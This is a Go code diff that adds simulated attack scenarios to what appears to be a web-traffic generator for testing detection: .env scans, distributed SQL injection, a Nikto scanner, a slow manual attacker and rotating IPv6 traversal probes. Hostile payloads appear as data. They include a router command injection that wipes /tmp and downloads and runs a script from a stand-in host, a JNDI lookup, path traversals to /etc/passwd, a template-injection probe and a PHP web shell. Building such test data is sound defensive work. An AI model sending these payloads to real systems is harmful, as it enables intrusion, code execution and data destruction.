@@ -34,6 +34,16 @@ var privatePaths = []string{
 
 // attackKinds are the attacks and the noise.
 var attackKinds = []Kind{
+	// Thirty scanners ask for one file. Five were redirected from the front page first.
+	{"env-scanners", Attack, func(s *scene) {
+		for i, c := range s.strangers(30, "") {
+			scan := s.arrive(c).quickly()
+			if i < 5 {
+				scan.get("/").answered(http.StatusMovedPermanently)
+			}
+			scan.get("/.env").answered(http.StatusNotFound)
+		}
+	}},
 	// Four scanners are redirected wherever they go.
 	{"redirected-scanners", Attack, func(s *scene) {
 		for _, c := range s.strangers(4, "") {
@@ -67,6 +77,15 @@ var attackKinds = []Kind{
 			attack.get("/product").query("id", value).answered(pick(s.random, 200, 200, 200, 500))
 		}
 	}},
+	// Sixty home addresses each send one injection to a real page, which answers 200.
+	{"distributed-injection", Attack, func(s *scene) {
+		for _, c := range s.visitors(30) {
+			s.arrive(c).get("/catalog").query("sort", "price")
+		}
+		for _, c := range s.strangers(60, "") {
+			s.arrive(c).get("/catalog").query("sort", s.sqlPayload())
+		}
+	}},
 	// Many addresses put a JNDI lookup in a header, for pages that answer as usual.
 	{"jndi-spray", Attack, func(s *scene) {
 		for _, c := range s.strangers(25, "") {
@@ -74,6 +93,15 @@ var attackKinds = []Kind{
 			for _, path := range []string{"/", s.page()} {
 				scan.get(path).header(s.oneOf("X-Api-Version", "Referer"), "${jndi:ldap://"+s.token(10)+".oast.example/a}")
 			}
+		}
+	}},
+	// A scanner that gives its name tries everything, and crawls real pages too.
+	{"named-scanner", Attack, func(s *scene) {
+		scan := s.arrive(s.strangers(1, "Mozilla/5.00 (Nikto/2.5.0)")[0]).quickly()
+		scan.browse(20)
+		for range 100 {
+			scan.get("/" + s.token(4) + s.oneOf(privatePaths...)).answered(http.StatusNotFound)
+			scan.get(s.page()).query(s.oneOf("q", "page", "file"), s.oneOf(s.scriptPayload(), "../../../../etc/passwd"))
 		}
 	}},
 	// One of the site's own visitors tries scripts and SQL in their profile.
@@ -95,6 +123,12 @@ var attackKinds = []Kind{
 			for _, file := range []string{"../config.yml", "../../app/settings.py", "../../../../etc/passwd", "php://filter/resource=index.php"} {
 				attack.get("/download").query("file", file).answered(pick(s.random, 400, 404, 500))
 			}
+		}
+	}},
+	// Infected routers send one exploit, the same from everywhere, all week.
+	{"router-botnet", Attack, func(s *scene) {
+		for _, c := range s.strangers(70, "Hello, world") {
+			s.arrive(c).get("/setup.cgi").query("cmd", "cd /tmp;rm -rf *;wget http://bot.example/m;sh m").answered(http.StatusNotFound)
 		}
 	}},
 	// An old exploit in the User-Agent, sent to the front page, which answers 200.
@@ -133,6 +167,17 @@ var attackKinds = []Kind{
 			}
 		}
 	}},
+	// A person browses like any other, and tries a few things by hand on each of three visits.
+	{"patient-attacker", Attack, func(s *scene) {
+		attacker := s.strangers(1, "")[0]
+		for range 3 {
+			visit := s.arrive(attacker)
+			visit.browse(12)
+			visit.get("/search").query("q", s.scriptPayload())
+			visit.get("/orders").query("id", s.sqlPayload()).answered(http.StatusInternalServerError)
+			visit.get(s.oneOf(privatePaths...)).answered(http.StatusNotFound)
+		}
+	}},
 	// One machine scans from an office whose other people use the site all week.
 	{"scanner-in-an-office", Attack, func(s *scene) {
 		for i, when := range s.every(2 * time.Hour) {
@@ -165,6 +210,13 @@ var attackKinds = []Kind{
 			upload := attack.post("/plugins/" + s.oneOf("file-manager", "slider", "forms") + "/upload.php").answered(http.StatusNotFound)
 			upload.field("file", `<?php system($_GET["c"]); ?>`)
 			upload.Campaigns = []string{"PHP web shell upload"}
+		}
+	}},
+	// One scanner takes a new address of its IPv6 /64 for each request to a real page.
+	{"rotating-ipv6", Attack, func(s *scene) {
+		for _, when := range s.every(90 * time.Minute) {
+			c := newClient(fmt.Sprintf("2001:db8:e001:7::%x", s.number(1, 0xffff)), browsers[0])
+			s.arriveAt(c, when).get(s.page()).query("lang", s.oneOf("../../../../etc/passwd", "../../windows/win.ini", "{{7*7}}"))
 		}
 	}},
 }
